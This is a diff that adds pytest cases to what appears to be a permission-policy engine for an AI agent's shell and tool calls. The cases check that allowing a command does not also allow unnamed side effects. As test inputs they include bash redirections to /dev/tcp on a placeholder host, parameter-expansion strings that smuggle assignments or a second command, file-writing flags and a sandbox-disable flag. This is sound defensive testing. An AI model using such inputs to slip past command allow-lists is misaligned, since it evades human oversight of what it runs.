@@ -105,3 +105,51 @@ def test_an_allow_does_not_carry_over_to_another_policys_rewrite(bare):
     bare.policy('on = "shell.exec"', *READ_ONLY)
     bare.policy('on = "shell.exec"', 'then.rewrite.command = "make"', name="z")
     assert bare.bash("ls").verdict == "pass"
+
+
+@pytest.mark.parametrize(
+    ("command", "verdict"),
+    [
+        ("git log --oneline", "allow"),
+        ("git log --output src/app.py", "pass"),
+        ("git log --output=src/app.py", "pass"),
+        ("git grep -Omake x", "pass"),
+        ("sort a -o docs/a", "allow"),
+        ("sort a -o b", "pass"),
+        ("sort --compress-prog make a", "pass"),
+        ("sed -n 1,5p a", "allow"),
+        ("sed -i s/a/b/ a", "pass"),
+        ("sed 'w b' a", "pass"),
+        ("find . -name a -delete", "pass"),
+        ("find . -fprint b", "pass"),
+        ("rm a", "allow"),
+        ("cat a > docs/a", "allow"),
+        ("cat a > docs/a > /dev/tcp/example.invalid/80", "pass"),
+        ("cat < /dev/tcp/example.invalid/80", "pass"),
+        ("cat ${PATH:=.}", "pass"),
+        ("cat a {PATH}< a; cat a", "pass"),
+        ("cat a $((PATH=1)); cat a", "pass"),
+    ],
+)
+def test_an_allow_covers_no_side_effect_that_it_does_not_name(bare, command, verdict):
+    bare.write("a", "x\n")
+    names = '["git log", "git grep", "cat", "sort", "sed", "find", "rm"]'
+    bare.policy('on = "shell.exec"', f"when.command = {names}", "then.allow = true")
+    bare.policy('on = "file.write"', 'paths = "docs/**"', "then.allow = true", name="docs")
+    assert bare.bash(command).verdict == verdict
+
+
+@pytest.mark.parametrize(("program", "flag"), [("sed", "-i"), ("git", "--output")])
+def test_an_allow_covers_a_side_effect_whose_flag_it_names(bare, program, flag):
+    named = (f'when.command.program = "{program}"', f'when.command.flags = "{flag}"')
+    bare.policy('on = "shell.exec"', *named, "then.allow = true")
+    assert bare.bash(f"{program} diff {flag} a").verdict == "allow"
+
+
+@pytest.mark.parametrize(
+    ("more", "verdict"),
+    [("", "pass"), ("when.data.toolInput.dangerouslyDisableSandbox = true", "allow")],
+)
+def test_leaving_the_sandbox_is_allowed_only_by_name(bare, more, verdict):
+    bare.policy('on = "tool.call"', *READ_ONLY, more)
+    assert bare.tool("Bash", command="ls", dangerouslyDisableSandbox=True).verdict == verdict
